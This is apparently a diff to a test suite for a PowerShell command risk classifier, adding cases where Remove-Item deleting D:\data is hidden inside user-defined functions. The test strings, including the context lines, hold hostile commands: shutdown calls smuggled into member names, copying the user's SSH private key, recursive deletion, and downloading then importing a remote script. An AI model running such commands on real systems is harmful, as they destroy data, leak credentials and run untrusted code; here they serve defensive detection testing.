@@ -120,6 +120,8 @@ describe("PowerShell's attributes and members", () => {
     $a."$(Stop-Computer)"
     @{ (Stop-Computer) = 1 }
     [IO.File]::Copy("$HOME\.ssh\id_rsa", 'a')
+    function drop($kind, $path) { Remove-Item $path }; drop log D:\data
+    function Drop-File { param([string] $Path) Remove-Item $Path }; Drop-File -Path D:\data
     Remove-Item (Split-Path $PWD) -Recurse
     iwr example.com -OutFile a.ps1; Import-Module .\a.ps1
   `)('finds the danger in %j', (command) => expect(levelOf(pwsh(command))).toBe('high'))
